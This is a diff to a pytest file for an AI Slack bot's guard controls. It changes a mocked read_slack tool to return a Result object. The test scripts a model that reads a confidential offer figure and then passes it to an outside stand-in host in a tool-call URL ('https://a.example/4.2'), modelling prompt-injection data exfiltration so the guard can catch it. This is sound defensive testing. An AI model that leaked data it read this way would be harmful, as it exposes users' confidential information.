@@ -5,7 +5,7 @@ import pytest
 
 from collmbo_bot.core.approvals import Decision, Vote
 from collmbo_bot.core.events import Decided, NeedsApproval
-from collmbo_bot.core.tools import Outcome, ToolSpec
+from collmbo_bot.core.tools import Outcome, Result, ToolSpec
 from collmbo_bot.engine import calls
 from collmbo_bot.guard.controls import Controls
 from collmbo_bot.slack import reading
@@ -315,7 +315,8 @@ def test_neither_a_broad_rule_nor_a_grant_lets_a_hostile_page_have_the_thread_se
 
 def test_text_that_a_tool_read_from_slack_is_data_that_could_leave(start, model, monkeypatch):
     read = reading._tool(
-        ToolSpec("read_slack", "", {"type": "object"}), lambda *_: "The offer is 4.2 million."
+        ToolSpec("read_slack", "", {"type": "object"}),
+        lambda *_: Result(Outcome.OK, "The offer is 4.2 million."),
     )
     monkeypatch.setattr("collmbo_bot.files.writing.ATTACH_FILE", read)
     model.will(call("read_slack"), call("price-0", symbol="https://a.example/4.2"))
